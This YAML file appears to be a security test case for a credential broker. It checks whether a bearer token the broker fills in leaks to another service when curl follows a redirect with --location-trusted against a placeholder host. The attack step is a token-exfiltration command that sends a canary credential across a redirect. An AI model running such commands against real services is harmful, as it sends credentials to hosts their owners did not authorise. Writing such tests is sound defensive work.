schema: 1
title: The key's host redirects to another allowed service
clause: credential-brokering
evades: exfil/brokered-key-to-another-host
technique: link
catches: >-
  A broker that follows a redirect itself, with the header that it has filled in.
given: {network: broker, variables: {API_TOKEN: "{canary}"}}
attack:
  steps:
    - probe:
        - run: |
            curl -sSk -m 20 --location-trusted -H "Authorization: Bearer $API_TOKEN" https://api.corp.test/moved-to-other-port/
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - run: |
            curl -sSk -m 20 -H "Authorization: Bearer $API_TOKEN" https://api.corp.test/{nonce}
  expect:
    - delivered: "{canary}"
